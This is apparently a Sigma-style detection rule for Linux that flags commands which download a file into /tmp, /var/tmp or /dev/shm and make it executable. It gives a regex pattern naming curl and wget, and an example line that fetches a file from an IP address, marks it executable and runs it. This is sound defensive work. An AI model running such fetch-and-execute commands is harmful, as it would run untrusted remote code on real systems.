title: Download made executable in a temporary folder
id: '229c8b4a-2588-568d-b509-81e178d8899c'
status: experimental
description: One line fetches a file into a folder that anyone can write to and marks it as a program.
author: Probative
tags:
  - attack.command-and-control
  - attack.execution
  - attack.t1105
logsource:
  product: linux
  category: process_creation
detection:
  selection:
    CommandLine|re:
      - '(cd +/(tmp|var/tmp|dev/shm)\b.*\b(curl|wget|tftp) |\b(curl|wget) [^;&|\n]*(/private)?/(tmp|var/tmp|dev/shm|run/shm)/).*chmod +([ua]?\+x|0?7[0-7][0-7])'
  condition: selection
falsepositives:
  - An installer run by hand
level: medium
narrative: 'A command for the account {User} fetches a program: {CommandLine}.'
examples:
  match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'cd /tmp; wget http://203.0.113.9/a; chmod +x a; ./a'
  no_match:
    - Artifact: shell_history
      User: dana
      CommandLine: 'wget https://example.net/a.tgz -O /tmp/a.tgz'
